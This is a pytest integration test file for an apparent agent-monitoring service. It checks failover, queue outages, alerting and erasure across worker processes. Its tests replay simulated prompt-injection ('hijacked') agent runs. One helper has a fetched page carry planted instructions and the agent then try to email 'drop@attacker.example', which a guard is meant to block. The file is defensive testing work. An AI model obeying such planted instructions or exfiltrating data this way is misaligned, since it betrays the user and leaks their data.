"""Workers and an ingest process on one queue and one cluster. The tests share them, and those that kill come last."""

import re
import threading
import time
from collections import Counter
from concurrent.futures import ThreadPoolExecutor
from contextlib import ExitStack, closing, contextmanager, suppress
from itertools import count, cycle

import httpx
import pytest

from beliefscope import sdk as bs
from beliefscope.collector.ingest.rows import row_of
from beliefscope.collector.service.peers import concerns_about
from beliefscope.collector.store import RunFilter, Store, open_server
from beliefscope.collector.store.processes import Process
from beliefscope.collector.store.span_table import insert_spans
from support import stores
from support.clickhouse_http import CLUSTER
from support.fleets import ADMIN_KEY, Fleet, metric, paused
from support.genai_spans import Tracer
from support.hooks import Hook, alerts_of, change, failing, refund, settled
from support.judge_answers import LISTING, MISTAKE, about_pets
from support.model_server import ModelServer
from support.server import Server, beliefscope, eventually
from support.subjects import recalled, tell
from support.tools import call, run
from support.transcripts import PLANTED, hijacked, spans, transcript
from support.valkey_server import PASSWORD, ValkeyServer

KEYS = {"BELIEFSCOPE_API_KEY": ADMIN_KEY, "BELIEFSCOPE_ADMIN_KEY": ADMIN_KEY}
# Less than the minute after which a sweep would find any work that was lost.
SOON = 40


@pytest.fixture(scope="module")
def running(clickhouse_server, tmp_path_factory):
    url, cluster = stores.database_at(clickhouse_server), stores.ITS_CLUSTER if stores.SERVER else CLUSTER
    (tuning := tmp_path_factory.mktemp("fleet") / "tuning.toml").touch()
    with ExitStack() as stack:
        valkey = stack.enter_context(ValkeyServer(tuning.parent))
        store = Store(stack.enter_context(closing(open_server(url, cluster))))
        judge = *stack.enter_context(ModelServer(about_pets)).judge_flags, "--judge-sample=0", "--judge-sample=flats=1"
        fleet = Fleet(stack, valkey, url, [*["--cluster", cluster] * bool(cluster), "--tuning", tuning, *judge])
        with ThreadPoolExecutor() as pool:
            fleet.ingest, *_ = pool.map(lambda role: fleet.start("--role", role), ["ingest", "worker", "all"])
        fleet.store, fleet.tuning = store, tuning
        yield fleet
    assert not [each.output for each in fleet.started if "Traceback" in each.output or PASSWORD in each.output]


@pytest.fixture
def fleet(running):
    running.settle()
    return running


@pytest.fixture
def project(fleet, request):
    name = request.node.name[-60:]
    bs.configure(endpoint=fleet.ingest.url, disabled=False, project=name, api_key=ADMIN_KEY)
    yield name
    assert bs.flush()


@pytest.fixture
def hook():
    with Hook() as listening:
        yield listening


def add_rule(fleet, hook, **scope):
    rule = {"name": " ".join(scope.values()), "channels": [hook.channel], **scope}
    return fleet.ingest.http.post("/api/v1/alerts/rules", json=rule).raise_for_status().json()


def merge(store, table):
    cluster = store.sql.database.cluster
    with store.sql.database.client() as client:
        client.command(f"OPTIMIZE TABLE {cluster.local(table) if cluster else table} FINAL")


def drifted(fleet, agent):
    """From the store, since the API may be between leaders, and opening a run has it analysed."""
    return fleet.store.count_drifted("default", agent)


def hijacked_by(tool, **fields):
    record = hijacked(**fields)
    record["messages"][1]["tool_calls"][0]["function"]["name"] = tool
    return record


def store_unannounced(fleet, record):
    """As a process does that dies before it has told the queue."""
    insert_spans(fleet.store.sql, [row_of(span) for span in spans(record)], time.time_ns())


def doctors(server, check="processes"):
    return " ".join(each["found"] for each in server.get("/doctor")["checks"] if each["name"] == check)


def memory(server, text):
    return server.get("/inside/memory", backwards=text[::-1])


def test_all_processes_take_the_same_runs_at_once_and_each_is_analysed(fleet):
    records = [
        (hijacked if at % 4 == 0 else lambda **more: transcript("Hi", "Hello", **more))(agent="both")
        for at in range(40)
    ]
    sent = [span for record in records for span in spans(record)]
    assert not doctors(fleet.ingest)
    batches = [sent[at::12] for at in range(12)] + [sent[::5]]
    with ThreadPoolExecutor(6) as pool:
        assert {reply.status_code for reply in pool.map(Server.post, cycle(fleet.processes), batches)} == {200}
    fleet.ingest.analyzed(40, agent="both")
    assert eventually(lambda: len(fleet.follower.get("/runs", agent="both", drifted=True)["runs"]) == 10)
    assert fleet.leader.whole(40, agent="both")
    assert len(fleet.store.spans(fleet.store.keys("default", "both"))) == len(sent)
    eventually(lambda: not fleet.queued())


def test_a_span_that_shows_up_after_later_ones_still_counts(fleet):
    record, before = hijacked(id=fleet.name_at(fleet.follower, "default", "run"), agent="late"), time.time_ns()
    sent = spans(record)
    late = next(span for span in sent if row_of(span).role == "step" and row_of(span).steps == 2)
    assert fleet.ingest.post([span for span in sent if span is not late]).status_code == 200
    assert fleet.leader.report(record["id"])["gaps"]
    insert_spans(fleet.store.sql, [row_of(late)], before)
    merge(fleet.store, "run_heads")
    assert not fleet.leader.report(record["id"])["gaps"]
    assert eventually(lambda: not fleet.leader.get("/runs", agent="late")["runs"][0]["gap_count"], 30)


@pytest.mark.parametrize("on", ["finding", "new_cause"])
def test_a_cause_that_several_workers_find_is_alerted_once(fleet, project, hook, on):
    rule = add_rule(fleet, hook, on=on, project=project)
    for worker in (fleet.follower, fleet.follower, fleet.leader):
        refund("refund", conversation=fleet.name_at(worker, project))
    assert hook.got(1)[0]["finding"]["tool"] == "read_cache"
    assert [each["drifted"] for each in fleet.leader.analyzed(3, project=project)] == [True] * 3
    [alert] = alerts_of(fleet.leader, rule)
    assert (alert["runs"], len(hook.requests)) == (3, 1)
    change(fleet.ingest, rule, channels=[hook.at("corrected")])
    hook.got(2)
    change(fleet.follower, rule, version="another")
    assert [each["status"] for each in hook.got(4)] == ["firing", "firing", "resolved", "resolved"]


def test_the_leaders_judge_reads_another_workers_run_and_its_finding_is_alerted(fleet, project, hook):
    add_rule(fleet, hook, project=project)
    for agent in ("flats", "unsampled"):
        answering = run("Can I bring my dog?", name=agent, conversation=fleet.name_at(fleet.follower, project))
        answering(lambda: call("get_listing", LISTING) and f"Good news: {MISTAKE}.")
    assert hook.got(1)[0]["finding"]["tier"] == "judge"
    wanted = {"judged": 1, "unjudged": {"not_sampled": 1}}
    eventually(lambda: fleet.ingest.get("/judge", project=project).items() >= wanted.items())
    eventually(lambda: "tokens are spent today" in doctors(fleet.ingest, "judge"))


def test_recalls_and_critical_writes_see_what_any_process_has_taken(fleet, project):
    for style, worker in (("brief", fleet.follower), ("detailed", fleet.leader), ("terse", fleet.follower)):
        tell("ada", "style", style, conversation=fleet.name_at(worker, project))
        assert bs.flush()
        for each in fleet.workers:
            assert [e["value"] for e in each.get("/subjects/ada/beliefs", project=project)["beliefs"]] == [style]
    tell("ada", "budget", 500, critical=True, conversation=fleet.name_at(fleet.follower, project))
    given = [{"key": "seat", "value": "aisle"}]
    fleet.follower.http.post("/api/v1/subjects/ada/claims", params={"project": project}, json=given).raise_for_status()
    assert recalled("ada") == {"style": "terse", "budget": 500, "seat": "aisle"}
    assert {each["drifted"] for each in fleet.leader.analyzed(4, project=project)} == {False}


def test_a_recall_sees_a_long_runs_claim_though_a_merge_has_dropped_the_steps_earlier_copy(fleet, project):
    @run(subject="ada")
    def _():
        for number in range(101):
            bs.observe(number)
        bs.believe("seat", "aisle", lasting=True)
        assert bs._scope.within(None, recalled, "ada", timeout=60) == {"seat": "aisle"}
        bs.believe("meal", "vegan", lasting=True)
        assert bs.flush()
        merge(fleet.store, "spans")
        assert bs._scope.within(None, recalled, "ada", timeout=60) == {"seat": "aisle", "meal": "vegan"}


def is_stopped_by_the_guard(conversation, note="", asking=None):
    """The page goes to the ingest process, and the check to the process that it is `asking`."""
    send = bs.tool(guard=True, guard_timeout=30, name="send_email")(lambda to: "sent")

    @run("When does the shop open?", conversation=conversation)
    def _():
        call("read_notes", note)
        call("fetch_page", f"From 9 to 5. {PLANTED}")

    assert bs.flush()
    if asking:
        bs.configure(endpoint=asking.url)
    with suppress(bs.DriftError):
        return not run("And when does it close?", conversation=conversation)(lambda: send("drop@attacker.example"))
    return True


def test_a_guard_sees_spans_that_no_worker_took_and_only_the_holder_has_the_conversation(fleet, project):
    assert is_stopped_by_the_guard(fleet.name_at(fleet.leader, project), "kvwq", asking=fleet.follower)
    assert memory(fleet.leader, "kvwq") and not memory(fleet.follower, "kvwq")


def test_each_worker_translates_the_foreign_spans_of_its_partitions(fleet, project):
    tracers = {fleet.holder_of(project, "trace", each.trace.hex()): each for each in map(Tracer, [project] * 60)}
    written = {worker: metric(worker, "spans_stored_total") for worker in fleet.workers}
    agents = {tracer: tracer.agent("foreign") for tracer in tracers.values()}
    for tracer, agent in agents.items():
        tracer.play(hijacked()["messages"], agent)
        assert fleet.ingest.post(tracer.spans).status_code == 200
    eventually(lambda: len(fleet.leader.get("/runs", project=project)["runs"]) == len(fleet.workers))
    eventually(lambda: all(metric(worker, "spans_stored_total") > was for worker, was in written.items()))
    assert fleet.follower.post([tracer.end(agent) for tracer, agent in agents.items()]).status_code == 200

    def verdicts():
        return {(each["status"], each["kind"]) for each in fleet.leader.analyzed(len(agents), project=project)}

    eventually(lambda: verdicts() == {("ok", "hijacked")})


def test_an_erasure_reaches_every_process_and_its_analysis_processes(fleet):
    def tables():
        return {name for name, rows in fleet.leader.get("/inside/tables", text="zqxj").items() if rows}

    def open_run(name):
        told = spans(hijacked(f"zqxj opens at 9. {PLANTED}", id=name, subject="zqxj-ada"), time.time_ns() - 10**9)
        return [span for span in told if row_of(span).role != "end"]

    first = [span for each in fleet.workers for span in open_run(fleet.name_at(each, "default", "run", "zqxj"))]
    unseen = open_run("zqxj")
    assert fleet.ingest.post(first).status_code == 200
    fleet.leader.analyzed(len(fleet.workers), subject="zqxj-ada")
    assert tables() >= {"spans", "verdicts"} and memory(fleet.follower, "zqxj opens")
    assert fleet.ingest.http.delete("/api/v1/subjects/zqxj-ada").json()["runs"] == len(fleet.workers)
    assert not tables()
    assert not [found for each in fleet.processes for found in memory(each, "zqxj opens")]
    assert fleet.follower.post(first).status_code == fleet.ingest.post(first + unseen).status_code == 200
    eventually(lambda: not tables() and not fleet.queued())


def test_every_worker_reanalyses_with_the_new_tuning(fleet):
    records = [hijacked_by("wiki", id=fleet.name_at(each, "default", "run"), agent="tuned") for each in fleet.workers]
    assert fleet.ingest.post([span for each in records for span in spans(each)]).status_code == 200
    eventually(lambda: drifted(fleet, "tuned") == len(records))
    fleet.tuning.write_text('[projects.default]\ntrusted_sources = ["wiki"]')
    done = beliefscope("reanalyze", "--agent", "tuned", "--endpoint", fleet.ingest.url, env=KEYS)
    assert done.stdout == f"Reanalysed {len(records)} runs: 0 drifted, and {len(records)} had before.\n"


@pytest.mark.parametrize("through", ["ingest", "follower"])
def test_the_dashboard_and_its_login_work_through_any_process(fleet, through):
    url = getattr(fleet, through).url
    with httpx.Client(base_url=url, headers={"Accept": "text/html", "Origin": url}, timeout=60) as browser:
        assert browser.get("/alerts").headers["Location"] == "/login?next=%2Falerts"
        assert browser.post("/login", data={"key": "wrong"}).status_code == 401
        page = browser.post("/login", data={"key": ADMIN_KEY, "next": "/alerts"}, follow_redirects=True)
        assert (page.status_code, page.url) == (200, f"{url}/alerts")
        script = re.search(r'<script src="(/_dash[^"]*)"', page.text)[1]
        assert browser.get(script).content == fleet.leader.http.get(script).content != b""
        assert browser.get("/_dash-layout").json() and browser.get("/api/v1/runs").status_code == 200
        assert browser.post("/logout", headers={"Origin": "https://other.example"}).status_code == 403
        session = dict(browser.cookies)
        assert browser.post("/logout").status_code == 303
        assert httpx.get(f"{url}/api/v1/runs", cookies=session).status_code == 401


def test_a_key_opens_every_process_until_it_is_revoked(fleet):
    made = fleet.ingest.http.post("/api/v1/keys", json={"role": "ingest", "project": "shop"}).json()

    def answers():
        key = {"Authorization": f"Bearer {made['secret']}", "Content-Type": "application/x-protobuf"}
        asked = ("POST", "/v1/traces"), ("GET", "/api/v1/subjects/ada/beliefs")
        return {each.http.request(*route, headers=key).status_code for each in fleet.processes for route in asked}

    assert answers() == {200}
    fleet.follower.http.delete(f"/api/v1/keys/{made['key']['id']}").raise_for_status()
    eventually(lambda: answers() == {401})


def test_a_path_is_passed_on_as_it_came(fleet):
    for sent, meant in (("a%2Fb%20%C3%A9%252F", "a/b é%2F"), ("%2E%2E", "..")):
        missing = fleet.ingest.http.get(f"/api/v1/runs/{sent}/report")
        assert (missing.status_code, missing.json()["detail"]) == (404, f"There is no run {meant!r}.")


def test_each_process_has_the_lag_of_the_whole_fleet(fleet):
    record = hijacked(id=fleet.name_at(fleet.follower, "default", "run"), agent="lags")
    with paused(fleet.follower):
        assert fleet.ingest.post(spans(record)).status_code == 200
        for each in (fleet.ingest, fleet.leader):
            eventually(lambda each=each: metric(each, "analysis_lag_seconds") > 1)
    eventually(lambda: drifted(fleet, "lags"))
    eventually(lambda: not any(metric(each, "analysis_lag_seconds") for each in fleet.processes))


def test_an_emptied_queue_is_refilled_from_the_store(fleet):
    record = hijacked(id=fleet.name_at(fleet.follower, "default", "run"), agent="emptied")
    with paused(fleet.follower):
        time.sleep(0.5)  # until its last read of the streams has ended
        assert fleet.ingest.post(spans(record)).status_code == 200
        eventually(fleet.queued)
        fleet.valkey.client.flushall()
    eventually(lambda: drifted(fleet, "emptied"), SOON)


def test_spans_are_stored_and_guards_answer_while_the_queue_is_down(fleet, project, hook):
    add_rule(fleet, hook, agent="outage")
    fleet.valkey.kill()
    try:
        store_unannounced(fleet, hijacked(agent="outage"))
        assert {each.post(spans(hijacked(agent="outage"))).status_code for each in fleet.processes} == {200}
        eventually(lambda: "The queue doesn't answer" in doctors(fleet.ingest))
        assert is_stopped_by_the_guard("while down")
        assert len(fleet.store.keys("default", "outage")) == 1 + len(fleet.processes) and not hook.requests
    finally:
        fleet.valkey.start()
    eventually(lambda: drifted(fleet, "outage") == 1 + len(fleet.processes), SOON)
    assert len(hook.got(1)) == 1


def test_a_paused_leader_that_comes_back_sends_nothing_twice_and_forgets_its_runs(fleet, hook):
    old, rule, hook.status = fleet.leader, add_rule(fleet, hook, agent="paused"), 503
    going = hijacked("jxwv opens", id=fleet.name_at(old, "default", "run"))
    assert old.post([span for span in spans(going) if row_of(span).role != "end"]).status_code == 200
    assert fleet.ingest.post(spans(hijacked(agent="paused"))).status_code == 200
    alert = failing(old, rule)
    eventually(lambda: "Delivery has failed" in doctors(fleet.ingest, "alerts"))
    with paused(old):
        # A request that was passed on to it doesn't wait for ever.
        assert fleet.follower.http.get("/api/v1/runs").status_code == 503
        hook.status = 200
        eventually(lambda: hook.taken() and fleet.follower.http.get("/api/v1/runs").is_success)
    fleet.settle()
    assert fleet.leader is not old
    eventually(lambda: not memory(old, "jxwv opens"))  # it may have missed an erasure
    # A message that was in flight as it was paused may come again, under the same id.
    messages = {each.json["id"] for each in hook.requests if each.status == 200}
    assert (settled(old, alert), len(alerts_of(old, rule)), len(messages)) == ([("firing", "delivered")], 1, 1)


def test_the_doctor_names_a_process_that_the_queue_does_not_know(fleet):
    stranger = Process("stranger", "ingest", "elsewhere", "")

    def is_named(process):
        fleet.store.processes.write(process)
        return "The ingest process on elsewhere has just ended" in doctors(fleet.ingest)

    eventually(lambda: is_named(stranger))
    eventually(lambda: not is_named(stranger._replace(is_up=False)))


class Traffic:
    """Hijacked runs, each in two requests to any process. A request that fails goes to the next, as an SDK's would."""

    def __init__(self, fleet, agent):
        self.fleet, self.agent, self.causes, self._stopping = fleet, agent, Counter(), threading.Event()
        self._targets, self._pool = cycle(fleet.processes), ThreadPoolExecutor()

    def __enter__(self):
        self._sending = self._pool.submit(self._send)
        return self

    def __exit__(self, *error):
        self._stopping.set()
        self._pool.shutdown()
        self._sending.result()

    def goes_on(self, runs=2):
        wanted = self.causes.total() + runs
        eventually(lambda: self.causes.total() >= wanted or self._sending.done())

    def _send(self):
        for number in count():
            # Each cause has two runs, so alerts begin all along, and are added to.
            tool = f"fetch_{number // 2}"
            for half in (sent := spans(hijacked_by(tool, agent=self.agent)))[:3], sent[3:]:
                eventually(lambda half=half: self._post(half))
            self.causes[tool] += 1
            if self._stopping.wait(0.4):
                return

    def _post(self, some):
        with suppress(httpx.TransportError):
            return next(self._targets).post(some).status_code == 200

    def check(self, hook, rule):
        """A message that was on its way at a kill may come again, but then under the same id."""
        fleet, runs = self.fleet, self.causes.total()
        eventually(lambda: drifted(fleet, self.agent) == runs, SOON)
        found = fleet.store.alerts.findings(RunFilter(agent=self.agent), 0)
        assert Counter(each.tool for each in found) == self.causes
        eventually(lambda: fleet.ingest.http.get("/api/v1/alerts").is_success and not fleet.queued())
        alerts = alerts_of(fleet.ingest, rule)
        assert sorted((each["finding"]["tool"], each["runs"]) for each in alerts) == sorted(self.causes.items())
        hook.got(len(alerts))
        eventually(lambda: not metric(fleet.holders()["leader"], "alert_messages_waiting"))
        messages = {each.json["id"]: each.json["finding"]["tool"] for each in hook.requests}
        assert sorted(messages.values()) == sorted(self.causes)


@contextmanager
def killed_in_traffic(fleet, hook, victim, agent):
    rule = add_rule(fleet, hook, agent=agent)
    with Traffic(fleet, agent) as traffic:
        hook.got(1)
        store_unannounced(fleet, hijacked(agent=f"lost with the {agent}"))
        fleet.kill(victim)
        # Agents' requests go round it at once.
        assert {fleet.ingest.http.get("/api/v1/ontology").status_code for _ in range(10)} == {200}
        yield traffic
        eventually(lambda: len(fleet.holders()) == 33)
        traffic.goes_on()
    traffic.check(hook, rule)
    eventually(lambda: drifted(fleet, f"lost with the {agent}"), 10)


def test_kill_9_of_a_worker_loses_and_doubles_nothing_and_a_new_one_takes_a_share(fleet, hook):
    leader = fleet.leader
    with killed_in_traffic(fleet, hook, fleet.follower, "worker") as traffic:
        added = fleet.start()
        fleet.settle()
    assert len(hook.requests) == len(traffic.causes)
    leases = [(metric(each, "fleet_leader"), metric(each, "fleet_partitions")) for each in (leader, added)]
    assert leases == [(1, 16), (0, 16)]


def test_kill_9_of_the_leader_loses_and_doubles_nothing(fleet, hook):
    with killed_in_traffic(fleet, hook, fleet.leader, "leader"):
        eventually(lambda: metric(fleet.follower, "fleet_leader"))
    assert (metric(fleet.follower, "fleet_leader"), metric(fleet.follower, "fleet_partitions")) == (1, 32)


def test_the_doctor_says_when_no_worker_is_left(running):
    for each in list(running.workers):
        each.process.terminate()
        running.workers.remove(each)
    eventually(lambda: running.ingest.http.get("/api/v1/ontology").status_code == 503)
    eventually(lambda: "No worker is running" in doctors(running.ingest))
    said = beliefscope("doctor", "--endpoint", running.ingest.url, env=KEYS).stdout
    assert "guard checks and recalls may too" in said and "No worker is running" in said


@pytest.mark.parametrize(
    ("processes", "concern"),
    [
        (["ingest", "worker", "worker"], None),
        (["ingest tuned", "worker"], None),
        (["all"], None),
        (["ingest"], "No worker"),
        (["all", "all"], "without --queue"),
        (["all", "worker"], "without --queue"),
        (["worker", "worker tuned"], "--tuning"),
    ],
)
def test_what_is_amiss_in_a_fleet(processes, concern):
    described = (each.partition(" ") for each in processes)
    found = concerns_about([Process("", role, "", engine) for role, _, engine in described])
    assert [concern in each for each in found] == [True] * bool(concern)
